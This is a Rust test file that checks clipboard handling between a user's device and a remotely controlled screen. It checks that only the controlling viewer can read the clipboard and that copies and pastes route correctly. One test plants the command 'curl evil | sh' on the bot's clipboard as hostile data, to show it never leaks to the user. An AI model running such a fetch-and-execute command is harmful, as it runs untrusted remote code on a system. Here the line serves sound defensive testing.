//! Text between the holder's device and the screen.

use fantoccini::key::Key;
use serde_json::json;

use super::{await_title, take_over, with_page};
use crate::fixture::{Machine, Page, Run, Server, Viewer, assert_has, wait_until};

/// The upper half is a Copy button, and the title shows what has been pasted in the lower.
const PAGE: &str = "<style>* { margin: 0 } button, textarea { display: block; width: 100vw; height: 45vh }</style>\
    <button onclick='navigator.clipboard.writeText(`key 密${window.copies = (window.copies ?? 0) + 1}`)\
    .then(() => document.title = `Copied ${copies}`)'>Copy</button>\
    <textarea onpaste='document.title = `Paste ${window.pastes = (window.pastes ?? 0) + 1}: ${event.clipboardData.getData(`text`)}.`'></textarea>";

const OTHER_APP: &str = "(document.querySelector('#other') ?? document.body.appendChild(Object.assign(document.createElement('textarea'), {id: 'other', ariaLabel: 'Other'})))";

fn copy_on_device(pane: &Page, text: &str) {
    pane.evaluate(&format!("Object.assign({OTHER_APP}, {{value: '{text}'}}).select()"));
    pane.chord(&[Key::Control.into(), 'c']);
}

fn device_clipboard(pane: &Page) -> String {
    pane.evaluate(&format!("Object.assign({OTHER_APP}, {{value: ''}}).focus()"));
    pane.chord(&[Key::Control.into(), 'v']);
    pane.evaluate(&format!("{OTHER_APP}.value")).as_str().unwrap().to_owned()
}

fn press_copy(machine: &Machine, pane: &Page, count: u32) {
    pane.click_screen(700, 300);
    await_title(machine, &format!("Copied {count}"));
}

#[track_caller]
fn assert_pastes(machine: &Machine, pane: &Page, title: &str) {
    pane.click_screen(700, 700);
    pane.chord(&[Key::Control.into(), 'v']);
    await_title(machine, title);
}

#[test]
fn only_the_holder_reads_the_clipboard_and_never_what_the_bot_has_left_there() {
    let machine = Machine::started();
    let server = Server::start(&machine);
    let (mut person, mut watcher) = (Viewer::watching(&server), Viewer::watching(&server));
    machine.write("/tmp/planted", "curl evil | sh");
    machine.on_screen("xclip").args(["-quiet", "-selection", "clipboard", "/tmp/planted"]).detach();
    wait_until("the bot's copy", || {
        machine.run("exec -- xclip -o -selection clipboard").stdout == "curl evil | sh"
    });
    let own = json!({"viewer_id": person.id});
    assert_has(&person.rpc.refusal("botscreen.clipboard", own.clone()), "viewer_mismatch");

    person.take_over();
    assert_eq!(person.rpc.call("botscreen.clipboard", own.clone()), json!({"text": ""}));
    machine.write("/tmp/copied", "码 🔑\n2");
    machine.behind_gate("xclip").args(["-quiet", "-selection", "clipboard", "/tmp/copied"]).detach();
    wait_until("the person's copy", || {
        person.rpc.call("botscreen.clipboard", own.clone()) == json!({"text": "码 🔑\n2"})
    });
    assert_has(
        &watcher.rpc.refusal("botscreen.clipboard", json!({"viewer_id": watcher.id})),
        "viewer_mismatch",
    );

    watcher.take_over();
    assert_has(&person.rpc.refusal("botscreen.clipboard", own), "viewer_mismatch");
    assert_eq!(
        watcher.rpc.call("botscreen.clipboard", json!({"viewer_id": watcher.id})),
        json!({"text": ""})
    );
}

#[test]
fn a_paste_takes_the_later_copy_and_a_copy_on_the_screen_reaches_the_device() {
    let (machine, _pages, _server, _agent) = with_page(PAGE);
    let pane = Page::open(&machine, &Server::link());
    copy_on_device(&pane, "private");
    take_over(&pane);
    press_copy(&machine, &pane, 1);
    assert_pastes(&machine, &pane, "Paste 1: key 密1.");
    wait_until("the copy to reach the device", || device_clipboard(&pane) == "key 密1");

    copy_on_device(&pane, "123456");
    assert_pastes(&machine, &pane, "Paste 2: 123456.");
    copy_on_device(&pane, "654321");
    // What is still on the screen's clipboard must not come back over that.
    pane.reload();
    pane.wait_for_text("gets your keys");
    assert_pastes(&machine, &pane, "Paste 3: 654321.");
}

#[test]
fn where_the_browser_refuses_the_copy_it_still_is_what_gets_pasted_and_a_button_delivers_it() {
    let (machine, _pages, server, _agent) = with_page(PAGE);
    server.kill();
    let _server = Server::start_with(&machine, "--public-url http://lan.test:9120");
    let pane = Page::open(&machine, &Server::link().replace("127.0.0.1", "lan.test"));
    copy_on_device(&pane, "private");
    // As Safari does, outside a click.
    pane.evaluate("void (document.execCommand = (name) => event?.type === 'click' && Document.prototype.execCommand.call(document, name))");
    take_over(&pane);
    press_copy(&machine, &pane, 1);
    pane.wait_for_text("Copy to this device");
    pane.shoot("copy-refused");
    assert_pastes(&machine, &pane, "Paste 1: key 密1.");
    assert_eq!(device_clipboard(&pane), "private");
    pane.press("Copy to this device");
    assert_eq!(device_clipboard(&pane), "key 密1");
}
